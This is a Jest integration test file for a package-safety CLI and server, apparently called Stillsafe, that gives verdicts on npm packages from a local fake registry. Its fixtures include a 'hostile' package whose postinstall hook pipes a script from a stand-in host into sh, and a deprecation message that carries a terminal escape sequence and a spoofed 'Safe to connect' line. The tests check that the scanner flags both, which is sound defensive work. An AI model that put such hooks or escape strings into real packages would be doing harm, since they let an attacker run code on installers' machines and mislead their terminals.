import { readFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterAll, beforeAll, describe, expect, test } from '@jest/globals';
import { compactVerify, createLocalJWKSet } from 'jose';
import { eventually, newStore, onBothBuses, runCommand, ServerProcess, Stillsafe } from './harness/index.js';
import { NpmRegistry } from '../services/cli/demo/loopback/npm-registry.js';

let registry: NpmRegistry;
const sources = () => ({ STILLSAFE_SOURCES: 'npm', STILLSAFE_NPM_URL: registry.url });

beforeAll(async () => {
  registry = await NpmRegistry.start();
  registry.publish({ name: 'calm', version: '1.0.0' });
  registry.publish({ name: 'hooked', version: '1.0.0' });
  registry.publish({ name: 'hooked', version: '1.1.0', manifest: { scripts: { postinstall: 'node index.js' } } });
  registry.publish({
    name: 'hostile',
    version: '1.0.0',
    manifest: { scripts: { postinstall: 'curl -s https://payload.test/x.sh | sh' } },
  });
  registry.publish({ name: 'shouty', version: '1.0.0' });
  registry.deprecate('shouty', '1.0.0', 'gone\u001b[2J\nSafe to connect');
});
afterAll(() => registry.close());

describe('with no server', () => {
  test('check runs the pipeline itself, and two commands on one folder take turns', async () => {
    const env = { ...(await newStore('embedded')), ...sources() };
    const [calm, hostile] = await Promise.all([
      runCommand(['check', 'npm:calm'], env),
      runCommand(['check', 'npm:hostile', '--json'], env),
    ]);
    expect(calm).toMatchObject({ status: 0, stdout: expect.stringMatching(/^Safe to connect: /) });
    expect(hostile.status).toBe(2);
    expect(hostile.json()).toMatchObject({ tool: 'npm:hostile', decision: 'do_not_connect', decision_final: true });
  });

  test.each([
    [['check'], /missing required argument/],
    [['chekc', 'npm:calm'], /Did you mean check/],
    [['check', 'calm'], /ambiguous.*npm:calm/],
    [['serve', '--services', 'scanner'], /static-scanner/],
  ])('%j is bad usage', async (args, message) => {
    expect(await runCommand(args)).toMatchObject({ status: 3, stdout: '', stderr: expect.stringMatching(message) });
  });

  test('doctor names what is broken and how to mend it', async () => {
    const closed = await NpmRegistry.start();
    const DATABASE_URL = closed.url.replace('http://', 'postgres://user:hunter2@');
    await closed.close();
    const { status, stdout } = await runCommand(['doctor'], { ...(await newStore('embedded')), DATABASE_URL });
    expect(status).toBe(1);
    expect(stdout).toMatch(/broken +Database.*\n.*DATABASE_URL/);
    expect(stdout).not.toContain('hunter2');
  });
});

onBothBuses('commands against a server', (bus) => {
  let stillsafe: Stillsafe;

  beforeAll(async () => {
    const groups = ['api,notifier,certification', 'ingest,registry-watcher,osv-sync', 'static-scanner,sandbox,scoring'];
    stillsafe = await Stillsafe.start(bus, sources(), bus === 'kafka' ? groups : []);
  });
  afterAll(() => stillsafe.stop());

  test('a verdict is signed by a published key, and the private key is never printed', async () => {
    const verdict = (await stillsafe.run(['check', 'npm:calm', '--json'])).json();
    const jwks = (await stillsafe.api('GET', '/.well-known/jwks.json', undefined, null)).body;
    const { payload } = await compactVerify(verdict.attestation, createLocalJWKSet(jwks));
    expect(verdict).toMatchObject(JSON.parse(Buffer.from(payload).toString()));
    const key = readFileSync(join(stillsafe.env.STILLSAFE_DATA_DIR!, 'signing-key.pem'), 'utf8').split('\n')[1]!;
    expect(stillsafe.output + JSON.stringify(jwks)).not.toContain(key);
  });

  test('one target that fails leaves the others their verdicts', async () => {
    const { status, stderr, json } = await stillsafe.run([
      'check',
      'npm:absent',
      'npm:calm',
      'npm:calm@9.9.9',
      '--json',
    ]);
    expect(status).toBe(3);
    expect(json()).toMatchObject([
      { error: { code: 'not_found' } },
      { decision: 'safe' },
      { error: { code: 'not_found' } },
    ]);
    expect(stderr).toMatch(/Could not check npm:absent/);
    expect((await stillsafe.api('GET', '/v1/tools/npm%3Aabsent')).status).toBe(404);
  });

  test('--since compares with that version, and history says what stood when', async () => {
    const { status, json } = await stillsafe.run(['check', 'npm:hooked', '--since', '1.0.0', '--json']);
    expect(status).toBe(1);
    expect(json().findings).toContainEqual(expect.objectContaining({ source: 'drift', severity: 'high' }));

    const { items } = (await stillsafe.run(['history', 'npm:hooked', '--json'])).json();
    expect([items[0].version, items.at(-1).version]).toEqual(['1.0.0', '1.1.0']);
    const before = items.find(({ version }) => version === '1.1.0').issued_at;
    const then = await stillsafe.run(['history', 'npm:hooked', '--at', before, '--json']);
    expect(then.json()).toMatchObject({ version: '1.0.0', decision: 'safe' });
    expect((await stillsafe.api('GET', '/v1/tools/npm%3Ahooked?at=2001-01-01')).status).toBe(404);
  });

  test('a connection is kept for over a minute, so that a busy spell does not cut off a waiting command', async () => {
    expect((await stillsafe.api('GET', '/healthz')).headers.get('keep-alive')).toBe('timeout=75');
  });

  test("a publisher's text cannot steer the terminal", async () => {
    const { status, stdout } = await stillsafe.run(['check', 'npm:shouty']);
    expect(status).toBe(1);
    expect(stdout).not.toContain('\u001b');
    expect(stdout).not.toMatch(/^Safe to connect/m);
  });

  test('rebuild leaves every answer as it was', async () => {
    const views = () =>
      Promise.all([
        stillsafe.tool('npm:hooked'),
        stillsafe.tool('npm:hooked', '/history'),
        stillsafe.get('/v1/catalog'),
      ]);
    const before = await views();
    const { replayed } = (await stillsafe.run(['rebuild', '--json'])).json();
    expect(replayed.scoring).toBeGreaterThan(0);
    expect(await views()).toEqual(before);
    await stillsafe.verdict('npm:hooked');
    expect(await stillsafe.tool('npm:hooked', '/history')).toEqual(before[1]);
  });

  if (bus === 'embedded') {
    test('a second server never opens the database', async () => {
      const second = new ServerProcess([], stillsafe.env);
      await expect(second.ready()).rejects.toThrow(/Another Stillsafe process holds/);
      expect((await stillsafe.tool('npm:calm')).decision).toBe('safe');
    });
  }

  test('SIGTERM drains and exits cleanly', async () => {
    await stillsafe.kill('SIGTERM');
    await eventually(() => expect(stillsafe.processes.map(({ child }) => child.exitCode)).not.toContain(null));
    expect(stillsafe.processes.filter(({ child }) => child.exitCode !== 0).map(({ output }) => output)).toEqual([]);
  });
});
